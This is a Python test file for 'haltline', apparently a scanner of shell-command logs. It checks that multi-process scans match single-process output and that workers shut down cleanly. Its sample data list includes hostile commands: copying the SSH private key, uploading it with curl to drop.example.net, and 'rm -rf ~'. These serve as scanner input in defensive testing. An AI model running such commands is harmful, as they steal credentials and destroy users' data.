"""A scan gives the same output with one process or many, and leaves no worker behind."""

import json
import multiprocessing
import os
import pty
import random
import signal

import psutil
import pytest
from typer.testing import CliRunner

from haltline.offline import workers
from haltline_api.cli.commands.scan import app
from tests.ingest.logs import text
from tests.ingest.test_scan import START, command
from tests.support.forking import Forked
from tests.support.waiting import eventually

LINES = ["ls", "git push", "cat ~/.ssh/id_rsa > a", "curl -T a https://drop.example.net", "rm -rf ~"]
SOON = {"haltline.offline.workers._TASKS_BEFORE_FORKING": 5}
several_cores = pytest.mark.skipif(workers._cores() == 1, reason="one core starts no workers")


def mixed_log(sessions):
    """With late starts, repeats, refusals of every stage, and counts that are reported only at the end."""
    chance, lines = random.Random(1), []
    for n in range(500):
        name, time = chance.choice([*(f"s{n}" for n in range(sessions)), "unattributed"]), 1_700_000_000 + n
        event = command(chance.choice(LINES), name, id=f"e{n % 200}", time=time, sensor_seq=n)
        odd = [START | {"session_id": name, "time": time}, event | {"pid": "x"}, event | {"session_id": []}]
        lines.append(json.dumps(chance.choice([event] * 20 + odd))[: chance.choice([None] * 40 + [-5])])
    return "\n".join(lines)


@pytest.mark.slow
@pytest.mark.parametrize(("output", "sessions"), [("json", 30), ("events", 30), ("text", 30), ("json", 1)])
def test_the_output_is_the_same_with_any_number_of_workers(output, sessions, monkeypatch, tmp_path):
    monkeypatch.setenv("HALTLINE_DATA_DIR", str(tmp_path))
    forked, fork = [], workers.Workers._fork
    monkeypatch.setattr(workers.Workers, "_fork", lambda self, count: forked.append(count) or fork(self, count))
    monkeypatch.setattr(workers, "_cores", lambda: 3)
    monkeypatch.setattr("haltline.offline.scan.now_us", lambda: 1_800_000_000_000_000)

    def scanned():
        result = CliRunner().invoke(app, ["-", "-o", output], input=mixed_log(sessions), catch_exceptions=False)
        return result.exit_code, result.stderr, result.stdout

    alone = scanned()
    assert not forked
    assert alone[1].count("\n") > 30 and alone[2].count("\n") > 5
    monkeypatch.setattr(workers, "_TASKS_BEFORE_FORKING", 60)
    monkeypatch.setattr(workers, "_BATCH", 7)
    assert scanned() == alone
    assert forked == [3]
    assert not multiprocessing.active_children()


@pytest.mark.parametrize(("size", "most"), [(0, 200 + 64), (2**20, 9)])
def test_reading_stays_a_bounded_way_ahead_of_one_busy_worker(size, most, monkeypatch):
    monkeypatch.setattr(workers, "_cores", lambda: 2)
    monkeypatch.setattr(workers, "_TASKS_BEFORE_FORKING", 0)
    monkeypatch.setattr(workers, "_MAX_AHEAD", 200)
    done = []
    pool = workers.Workers(list, lambda place, result: done.append((place, result)))
    for n in range(1000):
        pool.submit("one", n, n, size)
        assert n - len(done) < most
    pool.wait()
    pool.close()
    assert done == [(n, n) for n in range(1000)]


class Piped:
    """`haltline scan - --output events`, with its workers started and its input still open."""

    def __init__(self, folder, stderr=None, output="events", **constants):
        (given, feed), (printed, out) = os.pipe(), os.pipe()
        self.feed, self.printed, self.errors = open(feed, "w"), open(printed), folder / "errors"  # noqa: SIM115
        with open(given) as stdin, open(out, "w") as stdout, self.errors.open("w") as errors:
            self.process = Forked(
                ["haltline_api", "scan", "-", "--output", output],
                ["haltline_api.cli.client", "haltline_api.cli.output"],
                env=os.environ | {"HALTLINE_DATA_DIR": str(folder)},
                stdin=stdin,
                stdout=stdout,
                stderr=stderr or errors,
                constants=SOON | constants,
            )

    def send(self):
        self.feed.write(text(*(command("ls", f"s{n}") for n in range(20))))
        self.feed.flush()


@pytest.fixture
def piped(tmp_path):
    scan = Piped(tmp_path)
    scan.send()
    # They arrive although they fill no batch, and the input has not ended.
    assert [json.loads(scan.printed.readline())["session_id"] for _ in range(20)] == [f"s{n}" for n in range(20)]
    scan.workers = psutil.Process(scan.process.pid).children()
    assert len(scan.workers) > 1
    with scan.feed, scan.printed:
        yield scan
    scan.process.finish()


def has_ended(process):
    try:
        return process.status() == psutil.STATUS_ZOMBIE
    except psutil.NoSuchProcess:
        return True


@several_cores
def test_ctrl_c_ends_the_workers_quietly(piped):
    for process in (*piped.workers, piped.process):
        process.send_signal(signal.SIGINT)
    assert (piped.process.wait(30), piped.errors.read_text().strip()) == (130, "")
    assert all(map(has_ended, piped.workers))


@several_cores
def test_a_closed_pipe_ends_the_workers_quietly(piped):
    piped.printed.close()
    piped.send()
    assert (piped.process.wait(30), piped.errors.read_text()) == (141, "")
    assert all(map(has_ended, piped.workers))


@several_cores
def test_workers_do_not_outlive_a_scan_that_is_killed(piped):
    piped.process.kill()
    eventually(lambda: all(map(has_ended, piped.workers)), "the workers' end")
    assert piped.errors.read_text() == ""


@several_cores
def test_a_worker_that_dies_is_not_taken_for_a_clean_scan(piped):
    piped.workers[0].kill()
    piped.feed.close()
    assert piped.process.wait(30) == 2
    assert "a worker process ended before its work was done" in piped.errors.read_text()
    assert all(map(has_ended, piped.workers))


def test_a_terminal_is_shown_progress_which_is_erased(tmp_path):
    terminal, its_end = pty.openpty()
    with open(its_end, "w") as stderr:
        scan = Piped(tmp_path, stderr, "json", **{"haltline_api.cli.progress._FIRST_AFTER_SECONDS": 0})
    with scan.feed:
        scan.send()
    with scan.printed, open(terminal, "rb", buffering=0) as screen:
        assert (scan.printed.read(), scan.process.wait(30)) == ("", 0)
        shown = b""
        while not shown.endswith(b"\r\x1b[K"):
            shown += screen.read(4096)
    scan.process.finish()
    assert shown.startswith(b"\r\x1b[K1 event in 1 session so far, at standard input:1")
